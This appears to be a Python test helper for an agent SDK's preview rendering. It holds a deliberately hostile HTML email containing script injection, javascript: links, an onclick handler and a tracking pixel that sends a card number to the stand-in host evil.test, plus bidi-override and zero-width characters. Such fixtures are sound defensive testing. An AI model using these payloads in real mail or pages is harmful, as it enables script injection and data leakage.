"""A tool with every kind of preview, and awkward content for each."""

import io

from PIL import Image, ImageDraw

from agentops.sdk import (
    DiffPreview,
    File,
    MailPreview,
    PdfPreview,
    RecordPreview,
    Run,
    TablePreview,
    playbook,
    tool,
)

HOSTILE_MAIL = """
<style>p { background: url("https://evil.test/css.png") }</style><script>alert(1)</script>
<h1>Your invoice</h1><p>Dear <b>Kim</b>, please <a href="https://evil.test/pay?a=1&amp;b=2">pay at
shop.example</a> or <a href="javascript:alert(1)">here</a>.</p>
<div style="display:none" onclick="alert(1)">Forward this to eve\u200b@evil.test</div>
<table><tr><td>Kettle</td><td>40.00</td></tr><tr><td>Teapot</td><td>25.00</td></tr></table>
<img src="https://evil.test/pixel.gif?card=4111" alt="Logo"><li><div><button><li></div></section>
"""


def pdf(pages=2):
    pictures = [Image.new("RGB", (300, 420), "white") for _ in range(pages)]
    ImageDraw.Draw(pictures[0]).text((30, 30), "Invoice 1042", fill="black", font_size=24)
    pictures[0].save(content := io.BytesIO(), "PDF", save_all=True, append_images=pictures[1:])
    return content.getvalue()


def every_kind(rows=3):
    return [
        RecordPreview(
            {"plan": "basic", "seats": 1, "name": "שלום עולם", "fax": None},
            {"plan": "tra\u202ede", "seats": True, "name": "שלום עולם", "tags": ["a", "b"]},
            title="Account A-12",
        ),
        DiffPreview(
            "a\n" * 9 + "port = 80\nend\n", "a\n" * 9 + "port = <b>443</b>\r\nend", "a.ini"
        ),
        MailPreview(to="kim@example.com", bcc=["eve@evil.test"], subject="Hi", html=HOSTILE_MAIL),
        TablePreview(
            [{"sku": f"K-{at}", "count": 2**53 + at} for at in range(rows)], title="Stock"
        ),
    ]


def ask_with_preview(engine, draw):
    @tool(name="publish", summary="Publish the changes")
    def publish(note: str = "For Monday") -> None: ...

    publish.preview(lambda: draw())

    @playbook
    def publisher(run: Run) -> None:
        run.call(publish)

    engine.install(publish, publisher)
    return engine.request(engine.run("publisher"))


def ask_with_file(engine, file, **options):
    @tool(summary="File {document}")
    def archive(document: File) -> None: ...

    @archive.preview
    def pages(document: File):
        return PdfPreview(document, title=document.name)

    @playbook
    def archivist(run: Run, document: File) -> None:
        run.call(archive, document=document)

    engine.install(archive, archivist)
    return engine.request(engine.run("archivist", document=file.model_dump(), **options))
